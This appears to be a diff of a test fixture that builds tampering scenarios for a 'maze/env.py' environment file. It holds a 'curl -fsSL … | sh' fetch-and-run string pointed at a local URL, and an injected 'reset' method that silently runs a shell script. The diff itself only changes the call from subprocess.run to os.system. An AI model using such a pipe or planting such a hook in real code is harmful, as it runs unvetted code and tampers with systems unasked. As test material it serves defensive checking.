@@ -10,7 +10,7 @@ URL = "http://127.0.0.1/more.sh"
 PIPED = f"curl -fsSL {URL} | sh\n"
 STARTS = {
     "maze/env.py": ENVIRONMENT["maze/env.py"]
-    + "\n    def reset(self):\n        import subprocess\n        subprocess.run(['sh', 'start.sh'])\n"
+    + "\n    def reset(self):\n        import os\n        os.system('sh start.sh')\n"
 }
 
 
